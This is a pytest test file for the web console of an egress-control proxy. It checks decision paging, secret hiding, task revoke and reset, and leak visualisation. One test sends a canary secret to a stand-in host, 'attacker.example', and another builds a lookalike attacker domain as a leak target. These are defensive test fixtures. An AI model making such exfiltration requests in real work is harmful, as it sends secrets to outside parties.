"""What the pages say."""

import re
from html import unescape

import pytest

from outgate._web.console.journey import Flow, Journey
from outgate._web.console.picture import Picture
from tests.proxy.console.helpers import signed_in
from tests.support import reason

CANARY = "vq7Hn2Xk9Lp4Zt8Rw3Bc"
LETTER = "The board will announce the merger with a northern supplier on the ninth of March"


@pytest.fixture(scope="module")
def shop(lab):
    return lab.site("pages-shop.example")


@pytest.fixture
def console(proxy):
    return signed_in(proxy)


def words(answer):
    assert answer.status_code == 200, answer.text
    return " ".join(unescape(re.sub("<[^>]*>", "", answer.text)).split())


def test_decisions_are_filtered_and_paged_newest_first(proxy, console, shop):
    task = proxy.task(origins=[shop.origin])
    task.get("https://elsewhere.example/page-refused")
    for number in range(105):
        task.get(shop.url(f"/page-{number}"))

    def pages(**filters):
        answer = console.get("decisions", params={"task": task.id, **filters})
        older = re.search(r"before=(\d+)", answer.text)
        return re.findall(r"/page-([a-z]+|\d+)<", answer.text), older and older[1]

    newest, older = pages(decision="allow")
    rest, oldest = pages(decision="allow", before=older)
    assert (newest + rest, oldest) == ([str(number) for number in reversed(range(105))], None)
    for filters in ({"decision": "block"}, {"reason": "origin_not_allowed"}, {"origin": " Elsewhere"}):
        assert pages(**filters) == (["refused"], None)
    assert pages(type="admin") == pages(task="nobody") == ([], None)


def test_a_task_s_picture_has_its_words_and_outlives_it(proxy, console, shop, lab):
    mail = lab.site("pages-mail.example")
    mail.route("/", f"<p>{LETTER}</p>")
    canaries = [{"name": "decoy", "value": CANARY}]
    task = proxy.task(origins=[shop.origin, mail.origin], canaries=canaries, own_text=["my own sentence"])
    task.get(mail.url("/"))
    task.post(shop.url("/"), data={"text": LETTER})
    task.get(f"https://attacker.example/?{CANARY}")

    live = words(console.get(f"tasks/{task.id}")) + words(console.get("tasks"))
    console.post(f"tasks/{task.id}/revoke")
    ended = console.get(f"tasks/{task.id}")

    assert shop.origin in live
    for secret in (CANARY, LETTER, task.token, "my own sentence"):
        assert secret not in live
    assert f"Text read on {mail.authority}, bound for {shop.authority} taint" in words(ended)
    assert "The canary decoy, bound for attacker.example" in words(ended)
    assert f"{mail.authority} 1 passed" in words(ended)
    assert ended.text.count('<g class="flow">') == 2


def test_a_frozen_task_can_be_reset(proxy, console, shop):
    task = proxy.task(origins=[shop.origin], canaries=[{"name": "decoy", "value": CANARY}], on_leak="freeze")
    assert f"{task.id}/reset" not in console.get("tasks").text
    task.post(shop.url("/"), content=CANARY)
    assert reason(task.get(shop.url("/"))) == "task_frozen"
    assert f"{task.id}/reset" in console.get("tasks").text

    console.post(f"tasks/{task.id}/reset")

    assert task.get(shop.url("/")).text == "ok"
    assert task.event(type="admin", action="reset_task")["actor"] == "admin"


def test_a_standing_task_cannot_be_revoked(serve, shop):
    standing = {"origins": [{"origin": shop.origin, "methods": ["GET"]}], "token_env": "NIGHTLY"}
    console = signed_in(serve({"tasks": {"nightly": standing}}, env={"NIGHTLY": "n8" * 16}))

    for page in ("tasks", "tasks/nightly"):
        assert shop.origin in words(console.get(page)) and "Revoke" not in words(console.get(page))
    refusal = console.post("tasks/nightly/revoke")
    assert refusal.status_code == 409 and "policy file" in refusal.text


@pytest.mark.parametrize(
    ("method", "path", "status"),
    [
        ("GET", "decisions?before=soon", 400),
        ("GET", "decisions?before=9999999999999999&task=%00%ff", 200),
        ("GET", "tasks?from=-1", 400),
        ("GET", "tasks?from=500", 200),
        ("GET", "tasks/%00%ff", 404),
        ("GET", "tasks/gone/revoke", 405),
        ("GET", "no-such-page", 404),
        ("POST", "approvals/gone", 400),
    ],
)
def test_a_wrong_address_gets_a_page(console, method, path, status):
    answer = console.request(method, path)
    assert (answer.status_code, answer.headers["content-type"]) == (status, "text/html; charset=utf-8")


def test_a_flood_of_refusals_cannot_push_a_leak_out_of_the_picture():
    journey = Journey()
    blocked = {
        "type": "request",
        "id": "1",
        "decision": "block",
        "reason": "origin_not_allowed",
        "findings": [],
    }
    for number in range(600):
        journey.add(blocked | {"origin": f"https://tracker-{number % 300}.example"})
    target = f"https://shop.example.{'a' * 60}.attacker.example"
    findings = [{"kind": "taint", "source": "https://mail.example"}]
    journey.add(blocked | {"origin": target, "reason": "taint", "findings": findings})

    picture = Picture(journey)

    assert picture.stopped[0][0] == (Flow("https://mail.example", target, "taint", "taint"), 1, 1)
    assert len(picture.arrows) == 1 and len(picture.places) + picture.left_out == 302
    assert picture.places[1].label.endswith("aaa.attacker.example")
